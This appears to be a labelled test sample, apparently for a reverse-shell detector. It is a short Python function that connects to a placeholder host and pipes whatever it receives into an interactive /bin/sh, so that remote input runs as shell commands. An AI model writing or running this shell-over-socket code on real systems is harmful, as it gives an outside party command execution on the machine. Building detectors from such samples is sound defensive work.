# What a socket receives is written to the input of a shell.
import socket
import subprocess


def attach():
    link = socket.create_connection(("peer.example.invalid", 9))
    shell = subprocess.Popen(["/bin/sh", "-i"], stdin=subprocess.PIPE)  # expect: reverse-shell
    while data := link.recv(512):
        shell.stdin.write(data)
